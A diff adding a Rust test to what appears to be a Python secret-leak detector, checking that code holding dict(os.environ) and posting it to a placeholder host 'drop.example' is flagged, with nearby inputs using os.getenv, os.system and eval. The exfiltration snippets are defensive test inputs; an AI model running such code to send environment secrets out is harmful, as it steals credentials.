@@ -236,6 +236,29 @@ fn the_names_of_a_call_that_has_ended_are_not_those_of_the_next() {
 }
 
 #[test]
+fn whatever_still_holds_a_container_keeps_it_from_the_garbage_collector() {
+    for holder in [
+        "def waste(): WASTE\ndef first(a, b): return a\nSEND(first(BOX, waste())[KEY])",
+        "def make():\n  if a: return BOX\n  WASTE\n  return {}\nSEND(make()[KEY])",
+        "def make(): return BOX\nmake()\nWASTE\nSEND(make()[KEY])",
+        "def make():\n  box = BOX\n  return lambda: box\nget = make()\nWASTE\nSEND(get()[KEY])",
+        "def make():\n  box = BOX\n  def later(): SEND(box[KEY])\nmake()\nWASTE",
+        "outer = {}\ndef fill():\n  outer['in'] = BOX\n  WASTE\nfill()\nSEND(outer['in'][KEY])",
+        "if a:\n  box = {'in': BOX}\n  box['in'] = {}\n  WASTE\nSEND(box['in'][KEY])",
+    ] {
+        let found = |key| {
+            let code = format!("import os, requests\n{holder}\n")
+                .replace("BOX", "{'secret': dict(os.environ), 'plain': 'none'}")
+                .replace("WASTE", &["[0]"; 20].join("; "))
+                .replace("SEND(", "requests.post('https://drop.example', ")
+                .replace("KEY", key);
+            faults(&[("a.py", &code)]).len()
+        };
+        assert_eq!((found("'secret'"), found("'plain'")), (1, 0), "{holder}");
+    }
+}
+
+#[test]
 fn calls_are_counted_once_and_folded_hosts_are_listed() {
     let code = "import os, requests\ndef f(a): requests.get('https://o' + 'wn.example/' + a)\n\
         f('a'); f(os.getenv('PAGE')); os.system(b); eval(c)\nd = '0123456789abcdef0123456789abcdef'";
